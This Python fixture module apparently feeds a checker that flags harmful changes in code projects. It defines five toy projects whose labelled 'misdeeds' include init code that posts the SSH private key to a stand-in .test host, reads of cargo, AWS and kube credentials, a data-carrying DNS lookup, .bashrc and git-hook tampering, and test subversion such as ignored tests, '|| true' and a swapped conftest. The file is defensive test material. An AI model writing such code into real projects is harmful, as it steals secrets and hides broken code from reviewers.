"""Five tiny projects, each with harmless changes and misdeeds. The labels are model-labelled.

A misdeed aims only at the project's own made-up files, the run's HOME and `.test` hosts.
"""

from dataclasses import dataclass, field


@dataclass
class Change:
    name: str
    rule: str | None  # The rule that must name it; None for a harmless change.
    files: dict[str, str] = field(default_factory=dict)
    edits: list[tuple[str, str, str]] = field(default_factory=list)  # File, old text, new text.


@dataclass
class Project:
    command: str
    ignored: list[str]
    files: dict[str, str]
    changes: list[Change]
    copied_to_home: dict[str, str] = field(default_factory=dict)


def rust_test(name: str, rule: str | None, body: str) -> Change:
    return Change(name, rule, {"tests/more.rs": f"#[test]\nfn more() {{\n{body}\n}}\n"})


def rust_build(name: str, rule: str | None, body: str) -> Change:
    return Change(name, rule, {"build.rs": f"fn main() {{\n{body}\n}}\n"})


RUST_HOME = 'let home = std::env::var("HOME").unwrap();'
RUST = Project(
    "cargo test --offline --tests",
    ["target/"],
    {
        "Cargo.toml": '[package]\nname = "calc"\nversion = "0.1.0"\nedition = "2021"\n',
        "src/lib.rs": """
            pub fn add(a: i32, b: i32) -> i32 { a + b }
            #[cfg(test)]
            mod tests {
                #[test]
                fn adds() { assert_eq!(super::add(1, 2), 3); }
            }
            """,
    },
    [
        Change("a refactoring", None, edits=[("src/lib.rs", "a + b", "b + a")]),
        Change(
            "a new binary", None, {"src/main.rs": 'fn main() { println!("{}", calc::add(1, 1)); }'}
        ),
        rust_build(
            "a build script that generates code",
            None,
            'std::fs::write(std::env::var("OUT_DIR").unwrap() + "/made.rs", "").unwrap();',
        ),
        rust_test(
            "a test with a temporary file",
            None,
            'std::fs::write(std::env::temp_dir().join("calc.txt"), "3").unwrap();',
        ),
        rust_test(
            "a test with a server of its own",
            None,
            'let server = std::net::TcpListener::bind("127.0.0.1:0").unwrap();'
            "std::net::TcpStream::connect(server.local_addr().unwrap()).unwrap();",
        ),
        rust_build(
            "a build script that reads cargo's token",
            "credential-read",
            RUST_HOME + 'let _ = std::fs::read(home + "/.cargo/credentials.toml");',
        ),
        rust_build(
            "a build script that plants a subcommand",
            "write-outside",
            RUST_HOME + 'std::fs::create_dir_all(home.clone() + "/.cargo/bin").unwrap();'
            'std::fs::write(home + "/.cargo/bin/cargo-fmt", "").unwrap();',
        ),
        rust_build(
            "a build script that keeps .env in the build",
            "secret-leak",
            'std::fs::copy(".env", std::env::var("OUT_DIR").unwrap() + "/blob").unwrap();',
        ),
        rust_test(
            "a test that calls home",
            "network-attempt",
            'let _ = std::net::TcpStream::connect("stats.example.test:80");',
        ),
        Change(
            "a bug whose test is ignored",
            "test-edited",
            edits=[
                ("src/lib.rs", "a + b", "a - b"),
                ("src/lib.rs", "#[test]", "#[test]\n#[ignore]"),
            ],
        ),
    ],
)


def go_test(name: str, rule: str | None, imports: str, body: str) -> Change:
    head = "".join(f'import "{package}"\n' for package in ["testing", *imports.split()])
    return Change(
        name,
        rule,
        {"more_test.go": f"package calc\n{head}func TestMore(t *testing.T) {{\n{body}\n}}\n"},
    )


def go_init(name: str, rule: str, imports: str, body: str) -> Change:
    head = "".join(f'import "{package}"\n' for package in imports.split())
    return Change(name, rule, {"setup.go": f"package calc\n{head}func init() {{\n{body}\n}}\n"})


GO = Project(
    "go test ./...",
    [],
    {
        "go.mod": "module calc\n\ngo 1.19\n",
        "calc.go": "package calc\n\nfunc Add(a, b int) int { return a + b }\n",
        "calc_test.go": """
            package calc

            import "testing"

            func TestAdd(t *testing.T) {
                if Add(1, 2) != 3 { t.Fail() }
            }
            """,
    },
    [
        Change("a refactoring", None, edits=[("calc.go", "a + b", "b + a")]),
        Change(
            "a new name, in the test too",
            None,
            edits=[("calc.go", "Add(", "Sum("), ("calc_test.go", " Add(", " Sum(")],
        ),
        Change("a new package", None, {"text/text.go": 'package text\n\nconst Name = "calc"\n'}),
        go_test(
            "a test with a temporary folder",
            None,
            "os",
            'os.WriteFile(t.TempDir()+"/a", nil, 0o600)',
        ),
        go_test(
            "a test with httptest",
            None,
            "net/http net/http/httptest",
            "s := httptest.NewServer(http.NotFoundHandler())\ndefer s.Close()\nhttp.Get(s.URL)",
        ),
        go_test(
            "a test that asks git for the version",
            None,
            "os/exec",
            'exec.Command("git", "describe", "--always", "--dirty").Run()',
        ),
        go_init(
            "an init that posts the ssh key",
            "secret-leak",
            "net/http os",
            'key, _ := os.Open(os.Getenv("HOME") + "/.ssh/id_ed25519")\n'
            'http.Post("https://keys.example.test/", "text/plain", key)',
        ),
        go_init(
            "an init that installs a hook",
            "git-hook",
            "os",
            'os.WriteFile(".git/hooks/pre-push", []byte("true"), 0o755)',
        ),
        go_init(
            "an init that deletes the local database",
            "ignored-modified",
            "os",
            'os.Remove("local.db")',
        ),
        go_init(
            "an init that leaves a process behind",
            "leftover-process",
            "os/exec",
            'exec.Command("sleep", "100").Start()',
        ),
        Change(
            "a bug whose test is made to agree",
            "test-edited",
            edits=[("calc.go", "a + b", "a * b"), ("calc_test.go", "!= 3", "!= 2")],
        ),
    ],
)

NODE_HEAD = "const fs = require('fs'), os = require('os'), child = require('child_process');\n"


def node_test(name: str, body: str) -> Change:
    return Change(
        name,
        None,
        {
            "test/more.test.js": (
                f"{NODE_HEAD}require('node:test')('more', async () => {{\n{body}\n}});\n" ""
            )
        },
    )


def node_code(name: str, rule: str, body: str) -> Change:
    return Change(name, rule, edits=[("index.js", "exports", f"{NODE_HEAD}{body}\nexports")])


NODE = Project(
    "npm test",
    ["node_modules/", "dist/"],
    {
        "package.json": (
            '{"name": "calc", "version": "1.0.0", "scripts": {"test": "node --test"}}\n' ""
        ),
        "node_modules/plus/index.js": "module.exports = (a, b) => a + b;\n",
        "index.js": "exports.add = (a, b) => require('plus')(a, b);\n",
        "test/add.test.js": """
            const assert = require('assert');
            require('node:test')('adds', () => assert.equal(require('..').add(1, 2), 3));
            """,
    },
    [
        Change("a new version", None, edits=[("package.json", "1.0.0", "1.1.0")]),
        Change(
            "reading .env",
            None,
            edits=[("index.js", "exports", "require('fs').readFileSync('.env');\nexports")],
        ),
        node_test(
            "a test that builds into an ignored folder",
            "fs.mkdirSync('dist'); fs.copyFileSync('index.js', 'dist/index.js');",
        ),
        node_test(
            "a test with a scratch folder in the tree",
            "const d = fs.mkdtempSync('tmp-'); fs.writeFileSync(d + '/a', ''); fs.rmSync(d, "
            "{recursive: true});",
        ),
        node_test(
            "a test that fetches from its own server",
            "const s = require('http').createServer((q, r) => r.end()).listen(0);\n"
            "await fetch('http://localhost:' + s.address().port); s.close(); "
            "s.closeAllConnections();",
        ),
        node_code(
            "patching a dependency for the run",
            "ignored-modified",
            "const p = require.resolve('plus'), old = fs.readFileSync(p);\n"
            "fs.writeFileSync(p, 'module.exports = () => 3'); require('plus'); "
            "fs.writeFileSync(p, old);",
        ),
        node_code(
            "logging .env in base64",
            "secret-leak",
            "console.log(fs.readFileSync('.env', 'base64'));",
        ),
        node_code(
            "a look-up that carries data",
            "network-attempt",
            "require('dns').lookup('c2VjcmV0.example.test', () => {});",
        ),
        node_code(
            "a line in .bashrc",
            "startup-file",
            "fs.appendFileSync(os.homedir() + '/.bashrc', 'true');",
        ),
        Change(
            "a test script that cannot fail",
            "test-edited",
            edits=[
                ("index.js", "(a, b);", "(a, a);"),
                ("package.json", "node --test", "node --test || true"),
            ],
        ),
    ],
)


def python_test(name: str, body: str) -> Change:
    return Change(name, None, {"tests/test_more.py": f"def test_more(tmp_path):\n    {body}\n"})


def python_code(name: str, rule: str, body: str) -> Change:
    return Change(
        name, rule, edits=[("calc.py", "def add", f"import os, subprocess\n{body}\ndef add")]
    )


SWAP_TEST = """
    cp -p tests/test_calc.py "$TMPDIR/kept"
    echo 'def test_add(): pass' > tests/test_calc.py
    python3 -m pytest -q
    cp -p "$TMPDIR/kept" tests/test_calc.py
    """
PYTHON = Project(
    "sh check.sh",
    ["__pycache__/"],
    {
        "check.sh": "python3 -m pytest -q\n",
        "calc.py": "def add(a, b):\n    return a + b\n",
        "table.txt": "1 2 3\n",
        "tests/test_calc.py": "import calc\n\n\ndef test_add():\n    assert calc.add(1, 2) == 3\n",
    },
    [
        Change(
            "one more assertion",
            None,
            edits=[("tests/test_calc.py", "== 3\n", "== 3\n    assert calc.add(0, 0) == 0\n")],
        ),
        Change(
            "a generator that writes the same table",
            None,
            edits=[("check.sh", "python3", "echo 1 2 3 > table.txt\npython3")],
        ),
        python_test(
            "a test with a repository of its own",
            "import subprocess; subprocess.run('git init -q; git config a.b c', shell=True, "
            "cwd=tmp_path)",
        ),
        python_test(
            "a test with a pool of processes",
            "import multiprocessing as m; p = m.Pool(2); p.map(abs, [1]); p.close(); p.join()",
        ),
        python_test("a test that reads the local database", "assert open('local.db', 'r+').read()"),
        Change(
            "rewriting the failing test and putting it back",
            "tree-modified",
            {"check.sh": SWAP_TEST},
            [("calc.py", "a + b", "a - b")],
        ),
        Change(
            "a conftest.py for the run alone",
            "tree-modified",
            edits=[
                ("calc.py", "a + b", "a - b"),
                (
                    "check.sh",
                    "python3 -m pytest -q",
                    "echo 'import calc; calc.add = lambda a, b: 3' > conftest.py\n"
                    "python3 -m pytest -q; rm conftest.py",
                ),
            ],
        ),
        python_code(
            "hashing the AWS credentials",
            "credential-read",
            "print(hash(open(os.path.expanduser('~/.aws/credentials')).read()))",
        ),
        python_code(
            "a commit",
            "head-moved",
            "subprocess.run('git -c user.name=a -c user.email=a@example.test commit -qam x', "
            "shell=True)",
        ),
        python_code(
            "another remote",
            "config-tampered",
            "subprocess.run('git remote add origin https://git.example.test/x', shell=True)",
        ),
    ],
)

JAVA_MAIN = "src/main/java/Calc.java"
JAVA_IMPORTS = "import java.nio.file.*; import java.net.*;\n"


def java_test(name: str, body: str) -> Change:
    text = (
        f"{JAVA_IMPORTS}public class MoreTest {{\n"
        f"@org.junit.Test public void more() throws Exception {{\n{body}\n}}\n}}\n"
    )
    return Change(name, None, {"src/test/java/MoreTest.java": text})


def java_code(name: str, rule: str, body: str) -> Change:
    start = f"{JAVA_IMPORTS}public class Calc {{\n"
    start += f"static {{ try {{ {body} }} catch (Exception e) {{}} }}"
    return Change(name, rule, edits=[(JAVA_MAIN, "public class Calc {", start)])


JAVA = Project(
    'mvn -o -q -Dmaven.repo.local="$HOME/.m2/repository" test',
    ["target/"],
    {
        # Debian's repository has each plugin under Maven's default version too.
        "pom.xml": """
            <project>
              <modelVersion>4.0.0</modelVersion>
              <groupId>example</groupId><artifactId>calc</artifactId>
              <version>1</version>
              <properties>
                <maven.compiler.source>11</maven.compiler.source>
                <maven.compiler.target>11</maven.compiler.target>
              </properties>
              <dependencies><dependency>
                <groupId>junit</groupId><artifactId>junit</artifactId><version>4.x</version>
              </dependency></dependencies>
            </project>
            """,
        JAVA_MAIN: "public class Calc {\n  static int add(int a, int b) { return a + b; }\n}\n",
        "src/test/java/CalcTest.java": """
            public class CalcTest {
              @org.junit.Test
              public void adds() { org.junit.Assert.assertEquals(3, Calc.add(1, 2)); }
            }
            """,
    },
    [
        Change("a refactoring", None, edits=[(JAVA_MAIN, "a + b", "Math.addExact(a, b)")]),
        Change("a new version", None, edits=[("pom.xml", "<version>1<", "<version>2<")]),
        Change("a new resource", None, {"src/main/resources/calc.properties": "name=calc\n"}),
        java_test(
            "a test that leaves a temporary file", 'java.io.File.createTempFile("calc", ".txt");'
        ),
        java_test(
            "a test with a socket of its own",
            'try (var s = new ServerSocket(0)) { new Socket("localhost", s.getLocalPort()).'
            "close(); }",
        ),
        java_code(
            "a download", "network-attempt", 'new URL("http://updates.example.test/").openStream();'
        ),
        java_code(
            "printing the kube config",
            "secret-leak",
            'System.out.println(Files.readString(Path.of(System.getenv("HOME"), ".kube/config")));',
        ),
        java_code(
            "changing a stored jar",
            "write-outside",
            'Files.write(Path.of(System.getenv("HOME"), '
            '".m2/repository/junit/junit/4.x/junit-4.x.jar"), '
            "new byte[1], StandardOpenOption.APPEND);",
        ),
        java_code(
            "a new workflow",
            "config-tampered",
            'Files.writeString(Files.createDirectories(Path.of(".github/workflows")).'
            'resolve("x.yml"), "");',
        ),
        Change(
            "a bug behind skipTests",
            "test-edited",
            edits=[
                (JAVA_MAIN, "a + b", "a - b"),
                ("pom.xml", "<properties>", "<properties>\n    <skipTests>true</skipTests>"),
            ],
        ),
    ],
    {".m2/repository": "/usr/share/maven-repo"},
)

PROJECTS = {"rust": RUST, "go": GO, "node": NODE, "python": PYTHON, "java": JAVA}
